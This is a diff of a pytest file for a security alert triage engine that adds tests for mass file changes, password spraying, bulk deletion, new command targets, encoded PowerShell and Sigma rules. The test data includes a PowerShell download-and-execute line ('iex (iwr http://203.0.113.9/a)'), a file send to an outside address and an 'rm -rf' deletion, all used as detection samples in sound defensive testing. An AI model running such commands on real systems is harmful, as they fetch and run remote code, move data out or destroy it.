@@ -1,8 +1,22 @@
+from base64 import b64encode
+
 import pytest
 
 from foundation.errors import InputError
 from tests.support import WEB, pc, trifle
-from tests.triage.engine.scripted import CORE, DAY, HIGH, HOUR, Scripted, portal_logon, remote_desktop, rule, word
+from tests.triage.engine.scripted import (
+    CORE,
+    DAY,
+    HIGH,
+    HOUR,
+    Scripted,
+    cloud,
+    portal_logon,
+    remote_desktop,
+    rule,
+    run,
+    word,
+)
 from triage.records import Outcome
 from triage.synthetic import alerts
 from triage.synthetic.alerts import event
@@ -24,17 +38,17 @@ def site(tmp_path):
         (event(1, 13, "A planted field", "web", vulnerability={"cve": "CVE-1"}), "high_level"),
     ],
 )
-def test_a_floor_notifies_whatever_the_score(site, body, reason):
+def test_a_grave_alert_notifies_whatever_the_score(site, body, reason):
     decision = site.see(body)
     assert (decision.reason, decision.notified) == (reason, True)
 
 
-def test_a_vulnerability_and_a_blocked_intrusion_are_no_floors(site):
+def test_a_vulnerability_and_a_blocked_intrusion_do_not_notify(site):
     assert site.see(alerts.vulnerability("CVE-2026-1")).reason == "posture"
     assert site.see(alerts.firewall("203.0.113.1", "10.0.0.2", "Evil", "dropped")).reason != "unblocked_ips"
 
 
-def test_a_chronic_intrusion_signature_says_nothing_for_another(site):
+def test_an_everyday_intrusion_signature_says_nothing_for_another(site):
     usual, other = (alerts.suricata(f"ET POLICY {name}", "203.0.113.1", "10.0.0.2", 1) for name in ("Usual", "Other"))
     assert site.daily(usual)[-1].outcome is Outcome.LIST
     assert site.see(other, at=8 * DAY).notified
@@ -147,7 +161,7 @@ def test_indicator_lists(tmp_path, content):
     ]
     found = [site.see(body, pc(n)).reason.removeprefix("indicator:") for n, body in enumerate(bodies)]
     assert found == ["203.0.113.5", "2001:db8::5", "198.51.100.0/24", "evil.example", SHA, "unfamiliar"]
-    assert site.card(2).reasons == ("evil.example is on an indicator list",)
+    assert "evil.example is on an indicator list" in site.reasons(site.store.alerts.get(4))
 
 
 def test_a_list_is_reloaded_and_a_bad_one_names_its_line(tmp_path):
@@ -159,7 +173,126 @@ def test_a_list_is_reloaded_and_a_bad_one_names_its_line(tmp_path):
         Scripted(tmp_path, {"list": "203.0.113.5\n203.0.113.999\n"}, indicators=["list"])
 
 
-def test_a_floor_does_not_become_chronic_behind_a_site_rule(tmp_path):
+def test_a_high_level_does_not_become_usual_behind_a_site_rule(tmp_path):
     site = Scripted(tmp_path, **rule("lab", host="web-1", rule_id=110001))
     assert {each.reason for each in site.daily(trifle(1, 12))} == {"suppress_rule:lab"}
     assert site.see(trifle(1, 12), pc(1), 8 * DAY).notified
+
+
+def test_a_mass_change_notifies_under_a_rule_of_level_twelve_that_fires_daily(site):
+    def changed(number):
+        body = alerts.file_changed(f"/srv/ward/docs/{word(number)}")
+        return body | {"rule": body["rule"] | {"level": 12}}
+
+    site.all([(changed(10 * day + n), WEB, day * DAY + 900 * n) for day in range(10) for n in range(6)])
+    burst = site.all([(changed(1000 + n), WEB, 10 * DAY + n / 2) for n in range(300)])
+    assert next(each.reason for each in burst if each.notified) == "mass_file_change"
+    assert len({each.incident for each in burst}) == 1
+    assert sum(each.notified for each in burst) <= 2
+
+
+def test_a_daily_burst_that_nobody_answers_never_becomes_routine(site):
+    export = event(120010, 3, "Record exported", "custom", srcuser="ann")
+    days = [site.all([(export, WEB, day * DAY + 2 * n) for n in range(60)]) for day in range(9)]
+    assert [sum(each.notified for each in day) for day in days] == [1] + [0] * 8
+    assert {each.incident for each in days[-1]} == {1}
+
+
+def test_a_job_that_deletes_at_another_hour_and_in_bulk_notifies(site):
+    def job(start, count):
+        return site.all([(cloud("backup", "DeleteSnapshot"), WEB, start + 2 * n) for n in range(count)])
+
+    assert not [job(day * DAY + HOUR, 12) for day in range(12)][-1][-1].forwarded
+    attack = job(11 * DAY + 15 * HOUR, 60)
+    assert {each.incident for each in attack} == {next(each.incident for each in attack if each.notified)}
+
+
+def test_a_spray_is_many_accounts_from_one_origin_however_few_the_tries(site):
+    def failure(user):
+        return event(
+            120002, 3, "Gatekeeper: login failure", "gatekeeper", srcuser=user, srcip="10.7.7.7", outcome="failure"
+        )
+
+    spray = site.all([(failure(word(n)), WEB, 1200 * n) for n in range(5)])
+    assert [each.reason for each in spray] == ["unfamiliar"] * 4 + ["password_spray"]
+
+
+def settle(site, command):
+    """Two weeks of a job, whose argument is new each time."""
+    runs = [(run(command.format(word(10 * day + n))), WEB, day * DAY + n * HOUR) for day in range(14) for n in range(6)]
+    assert site.all(runs)[-1].reason == "routine"
+
+
+@pytest.mark.parametrize(
+    ("usual", "new", "outcome", "finding"),
+    [
+        ("send D:\\in\\{}.bin 10.20.0.4", "send D:\\in\\all.bin 203.0.113.9", Outcome.NOTIFY, "new_target"),
+        ("rm -rf /srv/cache/{}", "rm -rf /srv/images", Outcome.NOTIFY, "new_target"),
+        ("convert -q /in/{} --keep", "convert -q /in/all --other", Outcome.LIST, "unfamiliar"),
+        ("convert -q /in/{} --keep", "convert -q /in/all --keep", Outcome.SUPPRESS, "unfamiliar"),
+    ],
+    ids=["destination", "deletion", "switch", "the churning argument"],
+)
+def test_one_argument_that_churns_covers_no_other(site, usual, new, outcome, finding):
+    settle(site, usual)
+    decision = site.see(run(new), at=14 * DAY)
+    assert decision.outcome is outcome
+    assert finding in {each.name for each in decision.findings}
+
+
+def test_an_encoded_wrapper_with_a_new_serial_number_each_day_becomes_routine(site):
+    def wrapper(script):
+        return run(f"powershell -EncodedCommand {b64encode(script.encode('utf-16-le')).decode()}")
+
+    days = [(wrapper(f"New-Item -Name job-tmp-{17756244 + 9973 * day}"), WEB, day * DAY) for day in range(8)]
+    site.judge(site.all(days[:1])[0].incident, "false_alarm")
+    assert not any(each.notified for each in site.all(days[1:]))
+    assert site.see(wrapper("iex (iwr http://203.0.113.9/a)"), at=8 * DAY).notified
+
+
+def test_new_behaviour_with_a_tactic_is_news_once_for_the_site_and_only_in_a_settled_source(site):
+    def timer(number, tactics=("Persistence",), source="custom"):
+        return event(120100 + number, 3, f"Timer {word(number)} was set", source, list(tactics))
+
+    assert site.daily(timer(0))[0].outcome is Outcome.LIST
+    rollout = site.all([(timer(1), pc(n), 8 * DAY + 3000 * n) for n in range(12)])
+    assert [(each.reason, each.incident) for each in rollout if each.notified] == [
+        ("new_behaviour", rollout[-1].incident)
+    ]
+    assert site.see(timer(2, tactics=()), at=9 * DAY).outcome is Outcome.LIST
+    assert site.see(timer(3, source="another_vendor"), pc(20), 9 * DAY).outcome is Outcome.LIST
+
+
+SIGMA = """
+title: Odd tool
+id: 6f0c2f4e-3d0b-4c57-9d2e-0a1b2c3d4e5f
+author: A test
+level: high
+logsource: {product: windows, category: process_creation}
+detection: {found: {CommandLine|contains: frobnicate}, condition: found}
+"""
+
+
+def test_a_sigma_rule_of_high_level_notifies_and_names_its_author(tmp_path):
+    site = Scripted(tmp_path, {"odd.yml": SIGMA}, sigma=["odd.yml"])
+    decision = site.see(run("tool frobnicate"))
+    assert (decision.reason, decision.notified, decision.findings[0].author) == ("sigma", True, "A test")
+
+
+def test_a_sigma_rule_that_arrives_does_not_wake_what_was_routine(tmp_path):
+    Scripted(tmp_path).daily(run("tool frobnicate"))
+    site = Scripted(tmp_path, {"odd.yml": SIGMA}, sigma=["odd.yml"])
+    later = site.daily(run("tool frobnicate"), days=range(8, 16))
+    assert {(each.reason, each.findings[0].name) for each in later} == {("routine", "sigma")}
+
+
+@pytest.mark.parametrize(
+    ("findings", "reason"), [("", "logs_cleared"), (", findings: [Logs cleared]", "suppress_rule:lab")]
+)
+def test_a_rule_excuses_a_strong_finding_only_by_naming_it(tmp_path, findings, reason):
+    settings = rule("lab", host="web-1")
+    settings["files"]["rules.yaml"] = settings["files"]["rules.yaml"].replace(", owner", f"{findings}, owner")
+    site = Scripted(tmp_path, **settings)
+    assert site.see(trifle(1), score=HIGH).reason == "suppress_rule:lab"
+    assert site.see(alerts.log_cleared("ann")).reason == reason
+    assert site.see(alerts.protection_off()).reason == "protection_off"
